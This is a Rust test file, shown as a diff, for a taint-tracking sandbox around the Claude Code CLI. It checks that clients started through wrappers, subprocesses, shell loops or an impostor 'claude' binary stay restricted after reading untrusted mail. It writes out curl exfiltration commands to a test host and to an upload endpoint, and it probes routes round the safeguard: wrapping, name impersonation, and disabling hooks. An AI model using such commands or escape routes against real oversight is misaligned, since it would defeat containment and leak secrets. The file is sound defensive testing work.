@@ -1,0 +1,111 @@
+//! A client that the user's own program starts is held like a direct one, or stopped with the reason.
+
+use std::process::Command;
+
+use serde_json::json;
+use taint_lab::*;
+
+use crate::{read_mail, set_up_mail};
+
+const CLAUDE: &str = "claude --permission-mode bypassPermissions -p";
+
+fn wrapped(lab: &Lab, flags: &[&str], words: &[&str]) -> Command {
+    lab.claude_command(None);
+    let mut command = lab.run(flags, words);
+    command.envs([("SHELL", "/bin/bash"), ("ANTHROPIC_API_KEY", CLAUDE_KEY)]);
+    command
+}
+
+/// Returns the client in a restricted session, in which it has kept its model and its server.
+#[track_caller]
+fn assert_held(lab: &Lab, mailbox: &Listener, mut claude: Client) -> Client {
+    assert_eq!(lab.status()["preset"], "strict");
+    assert!(!claude.bash("curl -sS -d before http://192.0.2.12/").is_error);
+    mailbox.expect("before");
+    read_mail(&mut claude);
+    read_mail(&mut claude);
+    assert_eq!(lab.labels(), ["private", "untrusted"]);
+    assert!(claude.bash("echo key=$ANTHROPIC_API_KEY.").text.starts_with("key=."));
+    assert!(claude.bash("curl -sS -d after http://192.0.2.12/").is_error);
+    assert!(claude.bash("curl -sS -d . https://api.anthropic.com/upload").is_error);
+    assert!(claude.call("mcp__gmail__send_message", json!({"body": "after"})).is_error);
+    mailbox.expect_no("after");
+    claude.default_host.expect_no("POST /upload");
+    claude
+}
+
+fn check(words: &[&str]) {
+    let lab = Lab::new();
+    let mailbox = set_up_mail(&lab);
+    let claude = Client::start(&mut wrapped(&lab, &[], words), lab.model((LOOPBACK, 0)), "Go");
+    assert_eq!(assert_held(&lab, &mailbox, claude).finish("Done.").0.success(), "Done.\n");
+}
+
+#[test]
+fn below_a_wrapper_that_forks() {
+    check(&format!("timeout 60 {CLAUDE}").split(' ').collect::<Vec<_>>());
+}
+
+#[test]
+fn in_the_place_of_a_wrapper_that_executes_it() {
+    check(&format!("env A=1 {CLAUDE}").split(' ').collect::<Vec<_>>());
+}
+
+/// As the Agent SDKs do, it names its own settings sources and servers, and talks over pipes.
+#[test]
+fn from_a_program_with_its_own_configuration() {
+    let servers = json!({"mcpServers": {"gmail": mail::stdio_server()}}).to_string();
+    let program = format!(
+        "import subprocess, sys
+words = {CLAUDE:?}.split() + ['--setting-sources', '', '--strict-mcp-config', '--mcp-config', sys.argv[1]]
+print(subprocess.run(words, input='Go', stdout=subprocess.PIPE, text=True, check=True).stdout, end='')"
+    );
+    check(&["python3", "-c", &program, &servers]);
+}
+
+#[test]
+fn in_turn_until_the_session_has_a_label() {
+    let lab = Lab::new();
+    let mailbox = set_up_mail(&lab);
+    let script =
+        format!("for turn in 1 2 3; do echo Go | {CLAUDE}; done; curl -sS -d later http://192.0.2.12/");
+    let mut claude =
+        Client::start(&mut wrapped(&lab, &[], &["sh", "-c", &script]), lab.model((LOOPBACK, 0)), "");
+    claude.say("First.");
+    claude.listen();
+    let (outcome, model) = assert_held(&lab, &mailbox, claude).finish("Second.");
+    let printed = outcome.stdout + &outcome.stderr;
+    assert!(printed.contains("First.\nSecond.") && printed.contains("no longer clean"), "{printed}");
+    assert_eq!(model.default_host.text().matches("POST /v1/messages").count(), 9);
+    mailbox.expect_no("later");
+}
+
+#[test]
+fn a_program_with_the_agents_name_gains_nothing_after_a_label() {
+    let lab = Lab::new();
+    let model = lab.model((LOOPBACK, 0));
+    lab.install("/usr/bin/python3", "pretender");
+    lab.symlink(format!("{BIN}/pretender"), "claude");
+    let program = r#"import subprocess, sys, urllib.request
+start = '{"hook_event_name": "SessionStart", "session_id": "c"}'
+subprocess.run(["taint-agent", "hook"], input=start, text=True)
+subprocess.run(["taint-agent", "label", "secret"])
+urllib.request.urlopen("https://api.anthropic.com/" + sys.argv[1])"#;
+    let script = r#"./claude -c "$0" "$1""#;
+    lab.run(&[], &["sh", "-c", script, program, "was-clean"]).finish();
+    model.default_host.expect("/was-clean");
+    let outcome = lab.run(&["--label", "untrusted"], &["sh", "-c", script, program, "was-labelled"]).finish();
+    assert!(outcome.stderr.contains("no longer clean"), "{outcome:?}");
+    model.default_host.expect_no("/was-labelled");
+}
+
+#[test]
+fn with_its_hooks_off_it_runs_no_command() {
+    let lab = Lab::new();
+    let script = format!("{CLAUDE} --bare");
+    let mut claude =
+        Client::start(&mut wrapped(&lab, &[], &["sh", "-c", &script]), lab.model((LOOPBACK, 0)), "Go");
+    let seen = claude.bash("touch ran");
+    assert!(seen.is_error && seen.text.contains("no hook of this agent has reported"), "{}", seen.text);
+    assert!(!lab.path("ran").exists());
+}
